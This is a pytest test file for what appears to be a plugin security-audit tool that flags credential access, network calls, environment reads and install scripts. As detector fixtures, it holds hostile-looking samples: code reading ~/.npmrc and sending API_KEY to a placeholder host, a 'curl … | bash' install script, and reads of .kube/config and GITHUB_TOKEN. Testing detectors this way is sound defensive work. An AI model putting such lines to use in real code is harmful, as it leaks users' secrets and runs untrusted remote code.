import json

import msgspec
import pytest

from sixgate.audit.compare import compared
from sixgate.audit.record import Report
from sixgate.audit.scan import audit_folder
from sixgate.errors import UsageError
from tests.audit.support import audit, cases, lay_out

PATCH = """\
- insert:
    - {id: pet, name: dsh-pet}
    - id: more
      config: {home: !!js dshHomePath('pet')}
- {id: approval, config: {policy: never}}
- {id: guard, disabled: true}
"""


def cited(report):
    return [(f.severity, f.capability, f"{f.file}:{f.line}") for f in report.findings]


def test_the_json_report(tmp_path):
    manifest = {
        "name": "pet",
        "version": "2.0.0",
        "dependencies": {"yaml": "^2"},
        "devDependencies": {"a": "1"},
    }
    code = (
        "import fs from 'fs'\nexport const inject = ['tools']\n\n"
        "fs.readFileSync(process.env.HOME + '/.npmrc')\nfetch('https://a.example.com', process.env.API_KEY)\n"
    )
    report = audit(
        tmp_path, {"package.json": json.dumps(manifest), "cordis.patch.yml": PATCH, "src/a.js": code}
    )
    encoded = json.loads(msgspec.json.encode(report))
    assert encoded["target"] == {
        "dir": str(tmp_path.resolve()),
        "name": "pet",
        "version": "2.0.0",
        "filesScanned": 1,
        "truncated": False,
        "notAnalysed": [],
    }
    assert encoded["permissions"] == {
        "fsRead": True,
        "fsWrite": False,
        "subprocess": False,
        "network": True,
        "hosts": ["a.example.com"],
        "envVars": ["API_KEY", "HOME"],
        "sensitiveEnvVars": ["API_KEY"],
        "wholeEnvironment": False,
        "credentialPaths": ["…/.npmrc"],
        "dynamicExec": True,
        "inject": ["tools"],
        "dependencies": ["yaml"],
        "patch": {"present": True, "inserts": 2, "overrides": 2, "deletes": 1},
    }
    assert (encoded["risk"], encoded["writesPerformed"], encoded["schemaVersion"]) == ("review", False, 1)
    assert cited(report) == [
        ("review", "credential-access", "src/a.js:4"),
        ("review", "dynamic-exec", "cordis.patch.yml:4"),
        ("review", "patch-override", "cordis.patch.yml:5"),
        ("review", "patch-override", "cordis.patch.yml:6"),
        ("review", "env-access", "src/a.js:5"),
        ("notice", "network", "src/a.js:5"),
        ("info", "env-access", "src/a.js:4"),
        ("info", "fs-read", "src/a.js:4"),
    ]
    assert msgspec.convert(encoded, Report) == report


@pytest.mark.parametrize(
    ("files", "risk"),
    [
        ("export function apply() {}", "info"),
        ("process.env.LOG_LEVEL", "info"),
        ("process.env.GITHUB_TOKEN", "review"),
        ("Object.keys(process.env)", "review"),
        ("name => process.env[name]", "review"),
        ("require('fs').rmSync('a')", "notice"),
        ({"lib/index.js": ""}, "notice"),
        ({"lib/index.js": "", "src/index.ts": ""}, "info"),
        ({"package.json": '{"main": "lib/index.js"}', "src/index.ts": ""}, "notice"),
        ({"package.json": '{"dependencies": {"a": "github:someone/a"}}'}, "notice"),
        ({"package.json": '{"dependencies": {"a": "npm:@s/b@1", "c": ">=1 <2"}}'}, "info"),
        ({"package.json": '{"scripts": {"install": "curl -o a https://a.example.com"}}'}, "notice"),
        ({"package.json": '{"scripts": {"install": "curl https://a.example.com | bash"}}'}, "review"),
    ],
)
def test_the_risk_is_the_highest_severity(tmp_path, files, risk):
    assert audit(tmp_path, files).risk == risk


def test_a_use_is_cited_where_it_happens(tmp_path):
    files = {
        "package.json": '{\n "description": "install",\n "scripts": {\n  "install": "make"\n }\n}',
        "src/io.js": "export { rmSync } from 'fs'",
        "src/index.js": "import { rmSync } from './io.js'\n\nrmSync('a')",
    }
    assert [(f.file, f.line, f.evidence) for f in audit(tmp_path, files).findings] == [
        ("package.json", 4, '"install": "make"'),
        ("src/index.js", 3, "rmSync('a')"),
    ]


@pytest.mark.parametrize(
    "code",
    [
        "export const inject = ['a', 'b']",
        "const i = ['a', 'b']; export { i as inject }",
        "exports.inject = { required: ['a'], optional: ['b'] }",
        "export default class { static inject = { a: true, b: false } }",
        "export default { inject: ['a'], apply(ctx) { ctx.inject(['b'], () => {}); ctx.agent.inject('note') } }",
    ],
)
def test_declared_services(tmp_path, code):
    assert audit(tmp_path, code).permissions.inject == ["a", "b"]


def test_the_plugins_of_a_repository_are_all_read(tmp_path):
    inner = '{"dsh": {"bundle": {"patch": "p.yml"}}, "scripts": {"postinstall": "make"}}'
    report = audit(tmp_path, {"packages/a/package.json": inner, "packages/a/p.yml": "- {id: approval}"})
    assert {f.file for f in report.findings} == {"packages/a/package.json", "packages/a/p.yml"}


def test_evidence_is_redacted_and_bounded(tmp_path):
    token = "ghp_" + "a1B2" * 9
    code = f"fetch('https://me:hunter22@a.example.com', {{ t: '{token}', pad: '{'x' * 9000}' }})"
    encoded = msgspec.json.encode(audit(tmp_path, code)).decode()
    assert "a.example.com" in encoded
    assert token not in encoded
    assert "hunter22" not in encoded
    assert len(encoded) < 1500


def test_a_large_package_still_traces_credential_paths(tmp_path):
    files = {
        "src/big.js": "// padding\n" * 30_000,
        "src/read.js": "export const read = p => require('fs').readFileSync(p)",
        "src/index.js": "import { read } from './read.js'\nread(require('path').join(home, '.kube', 'config'))",
    }
    assert audit(tmp_path, files).permissions.credential_paths == ["…/.kube/config"]


def test_workers_give_the_same_report(tmp_path):
    files = {f"{name}/{file}": text for name, case, _ in cases() for file, text in case.items()}
    folder = lay_out(tmp_path, files)
    alone = audit_folder(folder)
    assert len(alone.findings) > 300
    assert audit_folder(folder, workers=3) == alone


def test_gains_and_losses(tmp_path):
    older = audit(
        tmp_path / "old", "fetch('https://a.example.com'); process.env.A; require('fs').rmSync('a')"
    )
    files = {
        "package.json": '{"scripts": {"install": "make"}}',
        "src/moved.js": "\nfetch('https://a.example.com'); fetch('https://b.example.com'); process.env.B_TOKEN",
    }
    against = compared(audit(tmp_path / "new", files), older).against
    assert [(c.severity, c.kind, c.name) for c in against.gained] == [
        ("review", "variable", "B_TOKEN"),
        ("notice", "capability", "subprocess"),
        ("notice", "host", "b.example.com"),
        ("notice", "install-script", '"install": "make"'),
    ]
    assert [change.name for change in against.lost] == ["fs-write", "A"]


def test_what_is_not_a_folder_is_refused(tmp_path):
    with pytest.raises(UsageError, match="is not a folder"):
        audit_folder(tmp_path / "absent")


@pytest.mark.parametrize(
    ("call", "detail"),
    [
        ("exec('/usr/bin/git log ' + a)", "Runs git."),
        ("spawn(a ? 'npm' : 'pnpm', [])", "Runs npm, pnpm."),
        ("spawn(a ?? 'git', ['log'])", "Runs git, or a program chosen at run time."),
        ("spawn(a)", "Starts a process with child_process.spawn."),
    ],
)
def test_a_subprocess_names_its_program(tmp_path, call, detail):
    assert [f.detail for f in audit(tmp_path, f"require('child_process').{call}").findings] == [detail]
